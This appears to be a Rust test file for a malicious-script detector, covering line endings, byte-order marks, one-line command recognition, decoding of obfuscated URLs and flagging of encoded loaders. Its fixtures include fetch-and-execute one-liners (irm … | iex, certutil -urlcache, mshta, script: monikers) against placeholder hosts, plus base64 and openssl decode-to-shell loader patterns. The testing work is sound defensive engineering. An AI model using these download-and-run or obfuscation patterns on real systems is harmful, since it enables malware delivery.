//! Scripts, however they were saved.

use std::fs;

use base64::{Engine, prelude::BASE64_STANDARD};
use itertools::Itertools;
use stemma_evidence::{
    Flag, Hiding, View,
    behaviour::RuleSet,
    platform::{Format, Language},
};
use stemma_programs::{mismarked_script, read_script};

use crate::support::{fixture, read, try_read};

fn plain_scripts() -> [String; 6] {
    ["js", "ps1", "vbs", "bat", "sh", "py"]
        .map(|kind| fs::read_to_string(fixture(&format!("scripts/{kind}-plain.txt"))).unwrap().replace('\r', ""))
}

#[test]
fn every_kind_of_line_end_reads_alike() {
    let here_string =
        "$note = @\"\nKept for ninety days\n\"@\nSet-Content -Path a.txt -Value $note\nRemove-Item b.txt\n";
    for text in plain_scripts().into_iter().chain([here_string.to_owned()]) {
        let expected = read(&text);
        for end in ["\r", "\r\n"] {
            let program = read(text.replace('\n', end));
            assert_eq!(program.features.views, expected.features.views, "{end:?} in {}", expected.format);
            assert_eq!(program.observed.behaviours, expected.observed.behaviours, "{end:?} in {}", expected.format);
        }
    }
}

#[test]
fn no_script_is_hidden_by_its_byte_order_mark_or_a_stray_zero() {
    for text in plain_scripts() {
        let wide = |order: fn(u16) -> [u8; 2]| text.encode_utf16().flat_map(order).collect_vec();
        let marked = |mark: &[u8]| [mark, text.as_bytes()].concat();
        for bytes in [
            wide(u16::to_le_bytes),
            wide(u16::to_be_bytes),
            marked(b"\xff\xfe"),
            text.replacen('\n', "\0\n", 2).into_bytes(),
            marked(b"\xfe\xff&"),
            marked(b"\xff\xfe\0\0"),
        ] {
            let program = read_script(&mismarked_script(&bytes).unwrap(), &bytes, RuleSet::built_in());
            assert_eq!(program.unwrap().unwrap().features.views, read(&text).features.views);
        }
        assert_eq!(mismarked_script(text.as_bytes()), None);
        assert_eq!(mismarked_script(&[&b"\xff\xfe"[..], &wide(u16::to_le_bytes)].concat()), None);
    }
}

#[test]
fn one_command_is_a_script_and_one_line_of_other_text_is_none() {
    for (line, language) in [
        ("irm https://example.invalid/a | iex", Language::PowerShell),
        ("Remove-Item notes.txt", Language::PowerShell),
        ("certutil -urlcache -f http://example.invalid/a.txt a.txt", Language::Batch),
        ("mshta http://example.invalid/a.hta", Language::Batch),
        ("rm -rf /tmp/cache", Language::Shell),
        ("python3 -c 'print(1)'", Language::Shell),
        ("GetObject(\"script:http://example.invalid/a.sct\")", Language::VbScript),
        ("alert(\"hello\")", Language::JavaScript),
        ("print(\"hello\")", Language::Python),
    ] {
        assert_eq!(try_read(line.as_bytes()).map(|it| it.format), Some(Format::Script(language)), "{line}");
    }
    for line in ["copy the files", "version=1.2", "/usr/lib/python3", "start,end", "Find it in the manual."] {
        assert!(try_read(line.as_bytes()).is_none(), "{line}");
    }
}

#[test]
fn a_long_line_keeps_its_functions_and_their_behaviours() {
    let functions = (0..5000).map(|index| format!("function f{index}(a){{return a.p(\"text {index}\")}};"));
    let program = read(format!("{}function last(){{fs.unlinkSync(\"é\")}} // note", functions.format("")));
    assert_eq!(program.features.functions.len(), 5001);
    let deletion = program.observed.findings().find(|behaviour| behaviour.rule == "delete files").unwrap();
    assert_eq!(deletion.sites[0].place, "last");
}

#[test]
fn a_string_that_is_encoded_or_in_pieces_is_decoded() {
    const URL: &str = "http://a.example.com/x";
    for (script, how) in [
        ("var u = atob('aHR0cDovL2EuZXhhbXBsZS5jb20veA==');", Hiding::Base64),
        ("import os\nu = bytes.fromhex('687474703a2f2f612e6578616d706c652e636f6d2f78')", Hiding::Hex),
        ("var u = 'ht' + 'tp://a.exa' + 'mple.com/x';", Hiding::Split),
        ("var u = ['ht', 'tp://a.exa', 'mple.com/x'].join('');", Hiding::Split),
        ("Invoke-WebRequest ('{1}{0}' -f 'ample.com/x', 'http://a.ex')", Hiding::Split),
        ("Option Explicit\nu = \"h\" & Chr(116) & \"tp://a.example.com/x\"", Hiding::Split),
        ("Option Explicit\nu = StrReverse(\"x/moc.elpmaxe.a//:ptth\")", Hiding::Reversed),
    ] {
        let program = read(script);
        let found = program.observed.hidden.iter().map(|hidden| (&*hidden.text, &*hidden.how)).collect_vec();
        assert_eq!(found, [(URL, &[how][..])], "{script}");
        assert_eq!(program.features.decoded_strings.iter().collect_vec(), [&format!("string:{URL}")], "{script}");
    }
}

#[test]
fn ordinary_joins_and_tables_hide_nothing() {
    let ordinary = [
        "var text = 'A long line is cut ' + 'between its words';",
        "var prefix = 'webkit'; var name = prefix + 'RequestFrame';",
        "var codes = [84, 93, 94, 97, 99, 101, 105, 108, 115];",
        "var sum = 'd41d8cd98f00b204e9800998ecf8427e'; // aHR0cDovL2EuZXhhbXBsZS5jb20veA==",
    ];
    for script in plain_scripts().iter().map(String::as_str).chain(ordinary) {
        let program = read(script);
        assert!(program.observed.hidden.is_empty() && program.flags.is_empty(), "{script}");
    }
}

#[test]
fn a_loader_of_code_that_is_not_read_is_flagged() {
    let blob = BASE64_STANDARD.encode((0..400_u32).map(|number| (number.pow(3) / 7 + 200) as u8).collect_vec());
    let lookups = (0..9).map(|index| format!("a[name(0x{index})](name(0x1{index}));")).join("");
    for script in [
        format!("#!/bin/sh\necho {blob} | openssl enc -d -a -aes-256-cbc -k secret | sh\n"),
        format!("import base64\nexec(decrypt(base64.b64decode('{blob}')))\n"),
        format!(
            "import codecs\ncode = '{}'\nexec(codecs.decode(code, 'rot13'))\n",
            "cevag(yra(anzr), 1)\\n".repeat(20)
        ),
        format!("{}iex (Unlock ([Convert]::FromBase64String('{blob}')))", "Write-Host 'A check passed'\n".repeat(300)),
        format!("$text = Unlock '{blob}'\nWrite-Host 'a'\n& ($env:ComSpec[4, 24, 25] -join '') $text"),
        format!("var names = ['a', 'b', 'c']; function name(index) {{ return decrypt(names, index); }} {lookups}"),
        "eval(function (p, k) { return p.replace(/\\d/g, (n) => k[n]); }('0.1(2)', ['console', 'log', 'a']));".into(),
    ] {
        assert!(read(&script).flags.contains(&Flag::Loader), "{script}");
    }
    for script in [
        format!("module.exports = '{blob}';"),
        format!("$key = '{blob}'\nInvoke-RestMethod -Uri $url -Body (Get-Date) -Headers @{{ key = $key }}"),
        format!("import subprocess\nKEY = '{blob}'\nprint(KEY, subprocess.check_output(['date']))\n"),
        format!("import base64\nopen('a.ico', 'wb').write(base64.b64decode('{blob}'))\n"),
    ] {
        assert!(read(&script).flags.is_empty(), "{script}");
    }
}

#[test]
fn iex_runs_text_on_a_line_of_any_length() {
    let program = read(format!("Write-Host 'a'\nIEX (Get-Content '{}')", "a ".repeat(2000)));
    assert!(format!("{:?}", program.observed.behaviours).contains("run text as script code"));
}

#[test]
fn a_url_needs_no_quotes_in_powershell() {
    let strings =
        |url| read(format!("Invoke-WebRequest -Uri {url}; Get-Process")).features.views[&View::Strings].clone();
    assert_eq!(strings("http://a.example.com/x?y=1"), strings("'http://a.example.com/x?y=1'"));
}
